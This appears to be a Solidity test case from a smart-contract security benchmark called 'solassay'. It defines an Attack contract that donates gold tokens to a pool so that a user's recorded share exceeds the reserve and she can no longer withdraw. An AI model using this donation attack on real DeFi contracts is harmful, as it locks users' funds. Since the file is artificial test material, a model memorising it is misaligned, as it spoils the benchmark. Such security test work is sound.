// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Token, Turns} from "solassay/Scene.sol";

// Sends the pool a little gold. Alice's part of the balance is then more than the whole reserve, and she cannot
// leave.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 2) Token(Turns(msg.sender).addressOf("gold")).transfer(target, 1e18);
    }
}
